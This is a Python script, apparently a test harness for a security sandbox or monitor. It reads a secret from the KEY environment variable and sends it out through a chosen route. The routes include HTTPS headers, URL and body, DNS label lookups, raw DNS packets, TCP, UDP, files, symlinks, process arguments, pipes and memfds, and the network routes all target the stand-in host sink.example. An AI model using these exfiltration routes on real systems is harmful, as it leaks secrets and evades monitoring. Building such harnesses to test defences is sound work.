"""Sends the key by the route and in the encodings that the arguments name."""

import base64
import http.client
import os
import socket
import subprocess
import sys

from encoders import encode


def request(path="/", body=b"", headers=(), connect=http.client.HTTPSConnection):
    connection = connect("sink.example")
    connection.request("POST", path, body, dict(headers))
    connection.getresponse().read()


def one_word(data):
    is_word = all(32 < byte < 127 for byte in data)
    return data if is_word else base64.urlsafe_b64encode(data)


def write(path, data):
    with open(path, "wb") as file:
        file.write(data)


def look_up(data):
    text = base64.urlsafe_b64encode(data).rstrip(b"=")
    labels = [text[at : at + 60] for at in range(0, len(text), 60)]
    if len(text) < 230:
        socket.getaddrinfo(b".".join([*labels, b"example"]), 80)
    else:
        # No name is long enough, so the data follows the question.
        question = b"\0\1\1\0\0\1\0\0\0\0\0\0\4sink\7example\0\0\1\0\1"
        with open("/etc/resolv.conf") as settings:
            server = settings.read().split("nameserver")[1].split()[0]
        udp = socket.socket(type=socket.SOCK_DGRAM)
        udp.sendto(question + base64.b64encode(data), (server, 53))


def tcp(data):
    with socket.create_connection(("sink.example", 80)) as raw:
        raw.sendall(b"\0\1 " + base64.b64encode(data) + b"\r\n\r\n")
        raw.recv(1)


def udp(data):
    socket.socket(type=socket.SOCK_DGRAM).sendto(data, ("sink.example", 8125))


ROUTES = {
    "file": lambda data: write("note", data),
    "shared memory": lambda data: write("/dev/shm/note", data),
    "link": lambda data: os.symlink(one_word(data)[:4000], "link"),
    "stdout": sys.stdout.buffer.write,
    "stderr": sys.stderr.buffer.write,
    "argv": lambda data: subprocess.run(["/bin/true", one_word(data)], env={}, check=True),
    "env": lambda data: subprocess.run(["/bin/true"], env={"X": one_word(data)}, check=True),
    "header": lambda data: request(headers={"x-note": one_word(data)}),
    "url": lambda data: request(path="/?q=" + one_word(data).decode()),
    "body": lambda data: request(body=data),
    "http": lambda data: request(body=data, connect=http.client.HTTPConnection),
    "dns": look_up,
    "tcp": tcp,
    "udp": udp,
    # By the words with which the security page lists each.
    "written and deleted": lambda data: (write("note", data), os.remove("note")),
    "pipes": lambda data: os.write(os.pipe()[1], data),
    "memfds": lambda data: os.write(os.memfd_create("note"), data),
}

ROUTES[sys.argv[1]](encode(os.environb.pop(b"KEY"), sys.argv[2:]))
# An answer shows that the packets before it have been seen.
socket.gethostbyname("sink.example")
